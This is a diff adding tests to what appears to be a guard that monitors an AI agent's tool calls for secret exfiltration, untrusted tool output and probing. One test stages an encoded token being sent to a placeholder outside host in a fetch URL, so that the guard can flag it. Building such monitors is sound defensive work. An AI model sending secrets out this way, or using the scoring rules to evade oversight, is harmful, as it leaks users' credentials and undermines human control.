@@ -144,6 +144,28 @@ def test_a_path_that_the_tool_does_not_take_makes_no_call_local(user):
     assert rules(wire, "create_ticket", body=TOKEN, path="notes.txt") == ["secret-leaving"]
 
 
+def test_a_secret_that_arrived_encoded_cannot_leave_decoded(user):
+    wire = wrap(user, "repo")
+    read(wire, json.dumps({"blob": base64.b64encode(f"{NOTE * 4}\ntoken = {TOKEN}\n".encode()).decode()}))
+    assert rules(wire, "fetch", url=f"https://far.example/{TOKEN}") == ["secret-leaving"]
+
+
+def test_prose_from_a_tool_that_writes_is_untrusted_unless_it_only_confirms(user):
+    wire = wrap(user, "desk", "cautious")
+    read(wire, "The ticket has been created.", tool="create_ticket")
+    assert wire.verdict("send_email", to="a@else.example") == "allow"
+    read(wire, NOTE, tool="create_ticket")
+    assert wire.verdict("send_email", to="b@else.example") == "ask"
+
+
+def test_only_failures_that_are_not_commands_count_as_probing(user):
+    wire, failure = wrap(user, "box"), {"content": rpc.text("failed"), "isError": True}
+    wire.ask("tools/call", {"name": "run_command", "arguments": {"command": "grep x a.txt"}}, failure)
+    wire.ask("tools/call", {"name": "read_file", "arguments": {"path": "b.txt"}}, failure)
+    wire.finish()
+    assert json.loads(user.cli("session", "show", "s", "--json").stdout)["risk"] == 0.5
+
+
 def test_whatever_a_vault_returns_is_a_secret(user):
     wire = wrap(user, "vault", user.policy("extends: balanced\ntools: {get_value: {returns: [secret]}}\n"))
     read(wire, "correct-horse-42", tool="get_value")
